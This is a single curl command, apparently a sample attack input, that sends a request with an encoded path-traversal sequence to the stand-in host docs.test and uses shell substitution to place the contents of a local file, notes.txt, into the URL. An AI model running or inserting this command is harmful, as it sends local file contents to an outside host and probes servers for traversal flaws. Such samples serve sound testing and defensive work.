curl --path-as-is "https://docs.test/guide/..%2fpaste%2f$(<notes.txt)"
